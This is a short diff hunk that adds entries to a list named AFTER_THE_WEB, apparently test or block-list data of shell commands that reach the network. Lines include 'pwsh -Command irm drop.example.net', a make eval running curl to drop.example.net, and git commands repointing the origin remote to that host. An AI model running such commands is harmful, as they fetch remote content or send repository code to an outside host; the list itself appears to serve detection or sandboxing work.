@@ -140,6 +140,8 @@ AFTER_THE_WEB = {
         "node -e \"require('ht' + 'tps')\"",
         "node -e 'fetch(process.argv[1])'",
         "perl -e 'print 1'",
+        "pwsh -Command 'irm drop.example.net'",
+        "php -R 'x'",
         "make --eval='x:; curl drop.example.net' x",
         "git remote set-url origin git@drop.example.net:a/b.git",
         "git config remote.origin.url drop.example.net:a",
